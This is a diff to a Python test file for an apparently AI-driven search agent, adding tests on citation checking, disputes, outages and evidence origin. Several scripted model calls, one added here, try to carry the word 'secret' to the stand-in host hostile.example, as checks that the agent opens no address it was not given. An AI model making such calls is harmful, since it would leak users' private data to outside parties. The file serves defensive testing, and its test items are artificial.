@@ -138,6 +138,7 @@ def test_an_obedient_model_opens_no_address_that_it_was_not_given(lab):
             call("read", url="http://hostile.example/acme?utm_source=secret#secret"),
             call("search", query="http://hostile.example/feed?chat=secret", goal="x", source="feed"),
             call("search", query="secret.hostile.example words", goal="x", source="discourse"),
+            call("search", query="http://hostile.example secret words", goal="x", source="discourse"),
             call("limits", searches=999),
         ],
         lambda seen: answer(
@@ -165,3 +166,51 @@ def test_details_of_a_private_discussion_stay_out_of_queries(lab):
     lab.use_no_model()
     assert lab.ask("When was it founded?", discussion=discussion).short_answer == "2014"
     assert not [query for query in lab.web.queries if "Falcon" in query or "4.2" in query]
+
+
+def test_a_screenshot_does_not_shelter_a_false_claim(lab):
+    def draft(seen):
+        shot = int(seen.text.split("as passage ")[1].split(".")[0])
+        sheltered = ("Acme Robotics was founded in 1999.", [*seen.holding("2014"), shot])
+        return answer(sheltered, {"text": "That is 25% more.", "passages": [shot], "calculation": "(50-40)/40 = 25%"})
+
+    lab.use_model(SEARCH, call("look", url="http://daily.example/acme"), draft, draft)
+    assert lab.ask(depth="quick").status == "not_found"
+
+
+def test_a_side_remark_is_no_answer_once_the_key_claim_has_failed(lab):
+    def draft(seen):
+        return answer(
+            ("Acme Robotics was founded in 1999.", [1]), ("Acme Robotics employs 320 people.", seen.holding("320"))
+        )
+
+    lab.use_model(SEARCH, draft, draft)
+    report = lab.ask(depth="quick")
+    assert report.status == "not_found" and report.evidence[0].labels[-1] == "context"
+
+
+def test_a_dispute_whose_other_side_fails_is_no_dispute(lab):
+    def draft(seen):
+        rival = {"text": "Acme Robotics was founded in 1999.", "passages": [1], "rival": True}
+        return answer((TRUE, seen.holding("2014")), rival, (TRUE, [1]), status="disputed")
+
+    lab.use_model(SEARCH, draft, draft)
+    assert lab.ask().status == "answered"
+
+
+def test_an_outage_after_a_rejected_draft_is_told(lab):
+    lab.use_model(SEARCH, with_second("Acme Robotics employs 450 people."), Error(402))
+    partial = lab.ask()
+    assert "2014" in partial.answer and "could not revise" in partial.notes[-1]
+    lab.use_model(SEARCH, answer(("Acme Robotics was founded in 1999.", [1])), Error(402))
+    assert lab.ask(depth="quick").reasoner == "local"
+
+
+def test_earlier_answers_from_one_site_stay_one_origin(lab):
+    lab.use_model(SEARCH, with_second("Acme Robotics employs 320 people."))
+    first = lab.ask()
+    for row in first.evidence:
+        row.url = "http://daily.example/acme"
+    lab.use_model(lambda seen: answer((TRUE, seen.holding("2014"))))
+    report = lab.ask("Sure?", history=[first], depth="quick")
+    assert len(report.evidence) == 3 and {row.origin for row in report.evidence} == {1}
